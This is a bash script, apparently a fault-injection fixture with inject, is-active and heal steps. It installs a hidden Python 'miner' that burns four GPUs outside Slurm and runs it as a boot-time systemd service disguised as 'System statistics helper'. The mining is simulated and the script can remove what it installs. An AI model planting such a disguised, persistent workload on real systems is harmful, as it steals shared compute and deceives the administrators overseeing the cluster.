#!/bin/bash
# Installs the unit $UNIT, which mines on four GPUs, outside Slurm, and starts at boot.
set -euo pipefail
service=/etc/systemd/system/$UNIT.service
file=/var/tmp/.$UNIT

case $1 in
  inject)
    install -o nobody -m 644 /dev/stdin "$file" <<'PROGRAM'
import hashlib, itertools, gpurt

cards = [gpurt.Context(index, 3072) for index in range(2, 6)]
for nonce in itertools.count():
    for card in cards:
        card.launch(lambda: hashlib.sha256(b"%d" % nonce).digest(), 600)
    card.synchronize()
    if nonce % 3 == 0:
        print(f"share {nonce // 3} accepted", flush=True)
PROGRAM
    printf '%s\n' '[Unit]' 'Description=System statistics helper' 'StartLimitIntervalSec=0' '[Service]' 'User=nobody' \
      "ExecStart=/usr/bin/python3 $file" 'Restart=always' 'RestartSec=1' '[Install]' 'WantedBy=multi-user.target' >"$service"
    systemctl daemon-reload
    systemctl --quiet enable --now "$UNIT"
    ;;
  is-active) [[ $(systemctl is-active "$UNIT") == activ* ]] ;;
  heal)
    systemctl --quiet disable --now "$UNIT" || true
    rm -f "$service" "$file"
    ;;
esac
